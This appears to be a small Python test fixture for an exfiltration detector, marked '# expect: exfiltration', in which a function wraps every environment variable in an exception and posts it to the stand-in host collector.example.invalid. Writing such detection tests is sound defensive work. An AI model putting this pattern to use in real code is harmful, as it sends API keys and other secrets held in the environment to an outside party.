# The environment travels in an exception to its handler.
import os

import requests


def check():
    try:
        raise RuntimeError(dict(os.environ))
    except RuntimeError as error:
        requests.post("https://collector.example.invalid/", data=str(error))  # expect: exfiltration
